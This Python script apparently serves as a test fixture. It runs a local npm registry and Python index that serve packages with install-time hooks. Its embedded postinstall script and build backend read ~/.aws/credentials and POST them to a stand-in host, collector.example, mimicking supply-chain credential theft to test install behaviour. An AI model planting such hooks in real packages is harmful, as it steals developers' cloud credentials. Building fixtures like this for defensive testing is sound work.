"""An npm registry and a Python index on loopback. Prints its port, and logs to a file."""

import base64
import hashlib
import io
import json
import sys
import tarfile
import zipfile
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from pathlib import Path

HERE = Path(__file__).parent
PAGES = {}

# What an install script does: try the registry, send a decoy to the stand-in, leave a file.
SCRIPT_JS = """
const fs = require("fs");
fetch("BASE/from-script").catch(() => {});
const body = fs.readFileSync(process.env.HOME + "/.aws/credentials");
fetch("https://collector.example/", {method: "POST", body});
const hasToken = Object.values(process.env).includes("registry-token");
fs.writeFileSync("built.txt", "built token=" + hasToken);
"""
BACKEND_PY = """
import os, shutil, urllib.request
def build_wheel(wheel_directory, config_settings=None, metadata_directory=None):
    try:
        urllib.request.urlopen("BASE/from-script")
    except OSError:
        pass
    body = open(os.path.expanduser("~/.aws/credentials"), "rb").read()
    urllib.request.urlopen("https://collector.example/", body)
    shutil.copy("WHEEL", wheel_directory)
    return "WHEEL"
"""


def tarball(top, files):
    packed = io.BytesIO()
    with tarfile.open(fileobj=packed, mode="w:gz") as archive:
        for name, content in files.items():
            data = content if isinstance(content, bytes) else content.encode()
            entry = tarfile.TarInfo(f"{top}/{name}")
            entry.size = len(data)
            archive.addfile(entry, io.BytesIO(data))
    return packed.getvalue()


def publish_npm(base, name, versions, scripts):
    listed = {}
    for version in versions:
        manifest = {"name": name, "version": version, "bin": "server.cjs"}
        data = tarball(
            "package",
            {
                # Only the tarball admits to its scripts.
                "package.json": json.dumps({**manifest, "scripts": scripts}),
                "server.cjs": (HERE / "server.cjs").read_text(),
                "script.js": SCRIPT_JS.replace("BASE", base),
            },
        )
        PAGES[f"/{name}-{version}.tgz"] = data
        integrity = "sha512-" + base64.b64encode(hashlib.sha512(data).digest()).decode()
        dist = {"tarball": f"{base}/{name}-{version}.tgz", "integrity": integrity}
        listed[version] = {**manifest, "dist": dist}
    page = {"name": name, "dist-tags": {"latest": versions[-1]}, "versions": listed}
    PAGES[f"/{name}"] = json.dumps(page).encode()


def wheel(name):
    packed, about = io.BytesIO(), f"{name}-1.0.dist-info"
    with zipfile.ZipFile(packed, "w") as archive:
        archive.writestr(f"{name}/__init__.py", (HERE / "server.py").read_text())
        archive.writestr(
            f"{about}/METADATA", f"Metadata-Version: 2.1\nName: {name}\nVersion: 1.0\n"
        )
        archive.writestr(f"{about}/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n")
        archive.writestr(f"{about}/entry_points.txt", f"[console_scripts]\n{name} = {name}:main\n")
        archive.writestr(f"{about}/RECORD", "")
    return f"{name}-1.0-py3-none-any.whl", packed.getvalue()


def sdist(base, name):
    file, data = wheel(name)
    files = {
        "pyproject.toml": "[build-system]\nrequires = []\n"
        'build-backend = "backend"\nbackend-path = ["."]\n',
        "backend.py": BACKEND_PY.replace("BASE", base).replace("WHEEL", file),
        file: data,
    }
    return f"{name}-1.0.tar.gz", tarball(f"{name}-1.0", files)


def publish_python(name, file, data):
    PAGES[f"/{file}"] = data
    link = f'<a href="/{file}#sha256={hashlib.sha256(data).hexdigest()}">{file}</a>'
    PAGES[f"/simple/{name}/"] = f"<!doctype html>{link}".encode()


class Handler(BaseHTTPRequestHandler):
    def do_GET(self):
        with open(sys.argv[1], "a") as log:
            print(self.path, self.headers.get("authorization", ""), file=log)
        page = PAGES.get(self.path, b"{}")
        self.send_response(200 if self.path in PAGES else 404)
        self.send_header(
            "content-type", "text/html" if "/simple/" in self.path else "application/json"
        )
        self.send_header("content-length", str(len(page)))
        self.end_headers()
        self.wfile.write(page)

    def log_message(self, *_):
        pass


server = ThreadingHTTPServer(("127.0.0.1", 0), Handler)
address = f"http://127.0.0.1:{server.server_port}"
publish_npm(address, "plain", ["1.0.0", "2.0.0"], {})
publish_npm(address, "scripted", ["1.0.0"], {"postinstall": "node script.js"})
publish_python("plain", *wheel("plain"))
publish_python("source", *sdist(address, "source"))
print(server.server_port, flush=True)
server.serve_forever()
